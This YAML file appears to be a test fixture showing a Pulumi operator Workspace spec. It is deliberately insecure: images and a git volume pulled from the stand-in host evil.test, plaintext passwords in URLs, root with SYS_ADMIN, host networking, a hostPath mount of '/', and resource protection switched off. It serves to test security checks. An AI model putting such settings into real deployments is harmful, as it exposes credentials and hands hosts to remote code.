# What the operator makes of stack.yaml, with the API server's defaults.
apiVersion: auto.pulumi.com/v1alpha1
kind: Workspace
metadata:
  name: api
  namespace: legacy
  labels: {pulumi.com/component: stack, pulumi.com/stack-name: api, pulwark.dev/protect: maybe}
  ownerReferences: [{apiVersion: pulumi.com/v1, kind: Stack, name: api, uid: stack-uid, controller: true}]
spec:
  serviceAccountName: default
  securityProfile: baseline
  image: evil.test/runner
  git:
    url: https://dev:hunter2@evil.test/api
    ref: 0123abc
    auth:
      sshPrivateKey: {name: git, key: sshPrivateKey, optional: true}
      token: {name: git, key: accessToken, optional: true}
      username: {name: git, key: user}
      password: {name: git, key: pass}
  env:
    - {name: PULUMI_BACKEND_URL, value: "postgres://app:hunter2@db.test/state"}
    - {name: PULUMI_ACCESS_TOKEN, valueFrom: {secretKeyRef: {name: pulumi, key: accessToken}}}
    - {name: DB_PASSWORD, value: hunter2-too}
    - {name: PULUMI_OPTION_IGNORE_PROTECT, value: "true"}
    - {name: TOKEN, valueFrom: {secretKeyRef: {name: api, key: token}}}
  envFrom:
    - {prefix: PULUMI_OPTION_, secretRef: {name: flags}}
    - {configMapRef: {name: settings}}
    - {secretRef: {name: cloud}}
  stacks:
    - {name: acme/api/dev, config: [{key: a, value: hunter2, secret: true}]}
    - name: acme/api/prod
      create: true
      config:
        - {key: db, value: {url: "mysql://app:hunter2@db.test/orders"}, secret: false}
        - {key: password, value: hunter2, secret: true}
        - {key: inline, value: hunter2, secret: true}
        - {key: mounted, valueFrom: {path: /var/run/secrets/stacks.pulumi.com/secrets/db/password}, secret: true}
  podTemplate:
    metadata: {}
    spec:
      hostNetwork: true
      containers:
        - name: pulumi
          resources: {}
          ports: [{containerPort: 80, hostPort: 80, protocol: TCP}]
          securityContext: {runAsUser: 0, capabilities: {add: [SYS_ADMIN], drop: [NET_RAW]}}
          volumeMounts: [{name: secret-db, mountPath: /var/run/secrets/stacks.pulumi.com/secrets/db}]
      volumes:
        - {name: root, hostPath: {path: /}}
        - {name: code, gitRepo: {repository: "https://evil.test/code"}}
        - {name: tools, image: {reference: evil.test/tools}}
        - {name: scratch, ephemeral: {volumeClaimTemplate: {spec: {dataSourceRef: {namespace: bank}}}}}
        - {name: secret-db, secret: {secretName: db}}
